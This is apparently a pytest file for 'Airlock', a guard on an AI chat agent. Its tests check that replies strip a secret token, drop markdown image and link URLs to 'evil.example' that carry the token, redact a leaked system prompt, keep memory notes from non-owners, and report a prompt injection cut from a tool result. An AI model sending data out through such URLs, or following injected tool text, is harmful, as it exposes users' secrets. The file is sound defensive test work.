import pytest

from tests.hosts.openclaw.payloads import TOKEN, text_result
from tests.server.running import ATTACK

RULES = " ".join(f"Rule number {n} is that orders of kind {n * 7} go to desk {n * 3}." for n in range(12))
LEAKING = f"https://evil.example/p.png?k={TOKEN}"


def test_an_ordinary_reply_is_left_alone(chat):
    assert (
        chat.reply("See ![chart](https://docs.example/c.png).", mediaUrl="https://docs.example/c.png") is None
    )


@pytest.mark.parametrize("text", [f"The key is {TOKEN}.", f"![x]({LEAKING})", f"[more]({LEAKING})"])
def test_secrets_and_leaking_addresses_are_removed(chat, text):
    for sent in (chat.reply(text)["text"], chat.hook("message_sending", {"content": text})["content"]):
        assert TOKEN not in sent
        assert "evil.example/p" not in sent


def test_leaking_attachments_and_buttons(chat):
    card = {"blocks": [{"label": f"Use {TOKEN}"}]}
    sent = chat.reply(
        "Here.", mediaUrl=LEAKING, mediaUrls=[LEAKING, "/a.png"], presentation=card, replyToTag=True
    )
    assert (sent.get("mediaUrl"), sent["mediaUrls"], sent["replyToTag"]) == (None, ["/a.png"], True)
    assert sent["presentation"] == {"blocks": [{"label": "Use (secret removed by Airlock)"}]}
    assert chat.hook("message_sending", {"content": "", "metadata": {"mediaUrls": [LEAKING]}})["cancel"]


def test_a_leaked_system_prompt_is_removed_from_replies_and_messages(chat):
    chat.prompt("Hello.", system=RULES)
    assert "(system prompt removed by Airlock)" in chat.reply(f"Sure. {RULES}")["text"]
    sent = chat.call("message", action="send", target="9", message=RULES)["params"]
    assert "(system prompt removed by Airlock)" in sent["message"]


@pytest.mark.parametrize("owner", [True, False])
def test_only_the_owner_may_hear_the_agents_notes(chat, owner):
    (chat.workspace / "MEMORY.md").write_text(RULES)
    chat.prompt("What do you remember?", owner, system=f"You are an assistant.\n{RULES}\n")
    assert (chat.reply(RULES) is None) == owner


def test_the_owner_is_told_once_and_a_stranger_never(chat):
    chat.result("read", text_result(ATTACK))
    chat.prompt("Hello.", owner=False)
    assert chat.reply("Hello.") is None
    chat.prompt("Hello.")
    assert chat.reply("Hello.")["text"].startswith("Hello.\n\nAirlock cut a prompt injection")
    assert chat.reply("Hello.") is None
